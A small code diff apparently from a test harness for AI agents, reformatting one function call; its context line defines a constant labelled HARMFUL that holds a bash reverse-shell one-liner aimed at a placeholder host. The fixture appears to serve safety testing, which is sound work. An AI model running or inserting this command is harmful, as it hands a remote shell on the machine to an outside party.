@@ -17,11 +17,7 @@ const HARMFUL = "```sh\nbash -i >& /dev/tcp/shell.invalid/4444 0>&1\n```\n";
 function workshopWorld(config) {
   const world = createWorld({ files: NOTES, config });
   const caller = (principal) => async (name, input) =>
-    invoke(
-      await world.context({ principal, session: "chat" }),
-      requireOperation(`workshop.${name}`),
-      input,
-    );
+    invoke(await world.context({ principal, session: "chat" }), requireOperation(`workshop.${name}`), input);
   const [agent, operator] = [caller({ kind: "agent", agentId: "main" }), caller({ kind: "operator" })];
   return {
     world,
